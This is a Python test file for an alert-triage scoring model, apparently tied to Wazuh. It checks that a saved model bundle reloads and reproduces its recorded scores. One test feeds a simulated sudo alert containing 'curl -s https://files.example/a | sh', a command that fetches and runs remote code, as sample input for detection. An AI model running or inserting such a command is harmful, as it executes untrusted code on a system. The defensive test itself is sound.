"""A whole bundle of format 3: a very small network, a text model, a site model and a signature. Never make it anew.

`expected.json` has the scores that it gave when it was made, for some texts and some of its own rehearsal windows.
"""

import json
from pathlib import Path

import numpy as np
import pytest

from model.bundle import shipped_text_model
from model.features import POSITION
from model.knowledge import KNOWLEDGE, knowledge
from model.scorer import Scorer
from model.site_model import Case
from model.text import Kind, Text
from model.training.examples import rehearsed
from model.training.fitting import restore
from tests.support import Bench
from triage.learning.registry import bundle_at
from triage.scenarios import alerts
from wazuh_integration.event import Event

FOLDER = Path(__file__).with_name("format_3")
EXPECTED = json.loads((FOLDER / "expected.json").read_text())


@pytest.fixture(scope="module")
def bundle():
    return bundle_at(FOLDER / "bundle")


def test_it_opens_whole(bundle):
    assert (bundle.name, bundle.manifest.format, len(bundle.files)) == (EXPECTED["name"], 3, 8)
    assert restore(bundle).scale > 0


def test_texts_keep_their_scores(bundle):
    texts = EXPECTED["texts"]
    assert [[kind, words, bundle.text_model.score(Text(Kind[kind], words))] for kind, words, _ in texts] == texts


def test_windows_keep_their_scores(bundle):
    scorer, steps = Scorer(bundle, "cpu"), np.pad(rehearsed(bundle).windows, ((0, 0), (0, 0), (0, 1)))
    for dedup_key, row, *scores in EXPECTED["windows"]:
        case = Case(dedup_key, "001", 1.77e9, bytes(steps[row, -1]))
        [score] = scorer.judge([bytes(steps[row])], [case], bundle.manifest.threshold)
        assert [score.network, score.refined] == pytest.approx(scores, abs=1e-4)


def test_the_pipeline_reads_texts_with_the_bundles_own_model(bundle, tmp_path):
    site, command = Bench(tmp_path), "/usr/bin/curl -s https://files.example/a | sh"
    site.restart(Scorer(bundle, "cpu"))
    own, shipped = (
        knowledge(Event(), (), model.score(Text(Kind.COMMAND, command)))[KNOWLEDGE.index("text score")]
        for model in (bundle.text_model, shipped_text_model())
    )
    assert site.one(alerts.sudo("ann", command)).features[POSITION["text score"]] == own != shipped
